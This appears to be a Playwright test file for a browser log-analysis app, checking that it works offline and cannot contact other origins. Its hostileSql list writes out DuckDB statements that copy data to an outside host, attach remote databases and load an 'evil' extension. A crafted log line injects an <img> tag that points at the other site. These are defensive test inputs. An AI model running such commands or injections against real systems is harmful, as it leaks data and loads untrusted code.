import { readdir } from 'node:fs/promises';
import { startWebServer } from '../support/web-server.ts';
import { openReport, openSample } from './support/access-log.ts';
import { exported, exportedAudit } from './support/exports.ts';
import { SITE_FOLDER, startStaticHost } from './support/site.ts';
import { analyze, expect, openApp, report, sql, test } from './support/test.ts';

test.use({ sharesContext: false, serviceWorkers: 'allow' });

const EXPORTS = ['All reports', 'Requests as Parquet', 'Requests as JSON Lines'];

/** Stands for every other site. It would answer, so only the page can stop a request to it. */
function startOtherSite() {
  return startWebServer({}, (_request, response) => {
    response.writeHead(200, { 'Access-Control-Allow-Origin': '*' }).end('a,b\n1,2\n');
  });
}

function hostileSql(origin) {
  return [
    `FROM read_csv('${origin}/leak.csv')`,
    `FROM read_text('${origin}/leak.txt')`,
    `FROM '${origin}/leak.csv'`,
    `FROM glob('${origin}/*')`,
    `COPY requests TO '${origin}/out.csv'`,
    `ATTACH '${origin}/other.db'`,
    `INSTALL httpfs FROM '${origin}'`,
    `LOAD '${origin}/evil.duckdb_extension.wasm'`,
    `SET custom_extension_repository = '${origin}'`,
    'SET enable_external_access = true',
    "SELECT date_trunc('day', now())",
    "SELECT json_extract('{}', '$')",
  ];
}

const listReports = (page) => page.evaluate(() => window.crawltrail.reports());

async function expectReportShown(page, { id, title }) {
  await openReport(page, id);
  await expect(page.getByRole('heading', { level: 1 })).toHaveText(title);
  await expect(page.locator('.spinner')).toHaveCount(0);
  await expect(page.getByRole('alert'), id).toHaveCount(0);
}

/** No other test draws every report. */
async function useSample(page, siteUrl, otherOrigin) {
  await openSample(page, siteUrl);
  for (const each of await listReports(page)) await expectReportShown(page, each);
  await exported(page, 'Export all', 'Spoofed addresses');
  for (const statement of hostileSql(otherOrigin)) {
    await expect(sql(page, statement), statement).rejects.toThrow();
  }
}

/** Reads a log that points at the other site, draws the reports that quote it, and exports it. */
async function useHostileLog(page, otherOrigin) {
  const bait = `<img src=${otherOrigin}/pixel>`;
  const request = `"GET //${bait} HTTP/1.1" 404 5 "${otherOrigin}/referer" "Bait bot ${bait}"`;
  const content = `192.0.2.1 - - [01/Jan/2026:00:00:00 +0000] ${request}\n`;
  await analyze(page, [{ name: 'access.log', content }]);
  expect(await sql(page, 'SELECT count(*) AS requests FROM requests')).toEqual([{ requests: 1 }]);

  for (const each of await listReports(page)) {
    // A report refuses to run without the file or field that it needs, and then quotes nothing.
    const rows = await report(page, each.id).catch(() => []);
    if (/<img|127\.0\.0\.1/.test(JSON.stringify(rows))) await expectReportShown(page, each);
  }
  await openReport(page, 'not-found');
  for (const choice of ['Table as CSV', 'Chart as PNG', 'Chart as SVG']) {
    expect((await exported(page, 'Export', choice)).bytes.length).toBeGreaterThan(0);
  }
  for (const choice of EXPORTS) await exported(page, 'Export all', choice);
  await exportedAudit(page);
}

test("after one visit every report and export works offline, and only the site's own files are asked for", async ({
  page,
  context,
}) => {
  test.slow();
  const [host, other] = [await startStaticHost(), await startOtherSite()];
  const requests = [];
  context.on('request', (request) => requests.push(`${request.method()} ${request.url()}`));

  await openApp(page, host.url);
  await page.waitForFunction(() => navigator.serviceWorker.controller?.state === 'activated');
  await host.close();
  await page.goto('about:blank');
  const firstVisit = requests.length;
  await useSample(page, host.url, other.origin);
  await useHostileLog(page, other.origin);

  const files = await readdir(SITE_FOLDER, { recursive: true });
  const own = new Set(['', ...files].map((file) => `GET ${host.url}${file}`));
  const sent = requests.filter((request) => !/^GET (blob|data):/.test(request));
  expect(sent.filter((request) => !own.has(request))).toEqual([]);
  // Only a worker asks for DuckDB, so workers' requests are among those recorded.
  expect(requests.slice(firstVisit).filter((request) => /duckdb/.test(request))).not.toEqual([]);
  expect(host.requests.filter((path) => !own.has(`GET ${host.origin}${path}`))).toEqual([]);
  expect(other.requests).toEqual([]);
  await other.close();
});

test('neither the page nor a worker can reach another site', async ({ page, expectedErrors }) => {
  expectedErrors.push(/Content Security Policy/);
  const [host, other] = [await startStaticHost(), await startOtherSite()];
  const storeWorker = page.waitForEvent('worker');
  await openApp(page, host.url);

  const tryFetch = (url) =>
    fetch(url).then(
      () => 'sent',
      () => 'blocked',
    );
  expect(await page.evaluate(tryFetch, other.origin)).toBe('blocked');
  expect(await (await storeWorker).evaluate(tryFetch, other.origin)).toBe('blocked');
  expect(other.requests).toEqual([]);
  await Promise.all([host.close(), other.close()]);
});
